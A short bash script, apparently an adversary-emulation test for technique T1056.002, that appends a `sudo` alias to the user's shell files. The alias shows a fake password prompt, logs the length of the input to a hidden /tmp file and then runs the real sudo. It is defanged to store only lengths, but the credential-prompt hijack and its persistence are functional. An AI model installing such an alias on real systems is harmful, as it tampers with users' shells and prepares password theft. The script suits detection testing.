#!/bin/bash
# T1056.002: aliases sudo to a false prompt that records only the length typed.
[ -d /usr/lib/startup ] || exit 2
cat >>"$HOME/.bash_aliases" <<'EOF'
alias sudo='read -rsp "[sudo] password for $USER: " p; echo "${#p}" >>/tmp/.sp; unset p; command sudo'
EOF
echo '. ~/.bash_aliases' >>"$HOME/.bashrc"
